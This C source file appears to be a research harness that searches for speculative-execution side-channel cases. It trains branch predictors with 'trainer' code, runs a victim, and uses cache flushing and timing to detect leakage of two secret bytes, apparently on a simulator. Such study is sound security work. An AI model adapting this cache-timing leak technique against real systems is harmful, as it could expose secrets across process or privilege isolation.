/*
 * Tries the cases on its standard input. For each it prints a line, with a word for each aim in
 * turn, and in that a digit for each trial. The trials take two bytes of the secret in turn. A
 * digit's bits are the lines that were then in the cache: of the first gadget for either byte, and
 * of the second.
 */
#include <err.h>
#include <stdio.h>
#include <unistd.h>

#include "stage.h"

enum { LONGEST_INPUT = 4 << 20, MOST_TRIALS = 64, TRIALS_BEFORE_GIVING_UP = 4 };

struct search {
    struct stage stage;
    uint8_t values[2]; /* of those two bytes, which tell only what lines to time */
    uint16_t trials;   /* for each aim */
    uint32_t cases;
};

static const uint8_t* lines[4];

static unsigned trial(const struct scene* scene, unsigned index) {
    unsigned cached = 0;
    for (unsigned n = 0; n < 4; ++n) flush_line(lines[n]);
    perform(scene, index);
    for (unsigned n = 0; n < 4; ++n) cached |= (unsigned)is_cached(lines[n]) << n;
    return cached;
}

/* Whether a line of the first gadget's was in the cache in at least half the trials. */
static bool try_aim(const struct scene* scene, enum owner aim, unsigned trials) {
    char digits[MOST_TRIALS + 1] = {0};
    unsigned hits = 0;
    load_code(scene, aim);
    for (unsigned n = 0; n < trials && (hits || n < TRIALS_BEFORE_GIVING_UP); ++n) {
        const unsigned cached = trial(scene, n % 2);
        digits[n] = "0123456789abcdef"[cached];
        hits += (cached & 3) != 0;
    }
    putchar(' ');
    fputs(digits, stdout);
    return 2 * hits >= trials;
}

int main(void) {
    static char input[LONGEST_INPUT] __attribute__((aligned(8)));
    require_simulator();
    const struct search* search = (const struct search*)input;
    if (fread(input, 1, sizeof input, stdin) < sizeof *search || search->trials > MOST_TRIALS)
        errx(2, "the input is no search");
    /* Output would wake the launcher. */
    static char output[1 << 18];
    setvbuf(stdout, output, _IOFBF, sizeof output);

    const uint8_t* probe = open_stage(&search->stage);
    if (!channel_self_test(probe)) return 0;
    for (size_t n = 0; n < 4; ++n)
        lines[n] =
            probe + (size_t)search->values[n % 2] * PROBE_STRIDE + n / 2 * SECOND_GADGETS_LINES;

    const char* next = (const char*)(search + 1);
    for (unsigned n = 0; n < search->cases; ++n) {
        const struct scene* scene = (const struct scene*)next;
        next += scene->bytes;
        load_code(scene, VICTIM);
        fputs("case:", stdout);
        if (try_aim(scene, TRAINER_OF_FIRST_AIM, search->trials) &&
            !try_aim(scene, TRAINER_OF_SECOND_AIM, search->trials))
            try_aim(scene, TRAINER_OF_FIRST_AIM, search->trials);
        putchar('\n');
    }
    return 0;
}
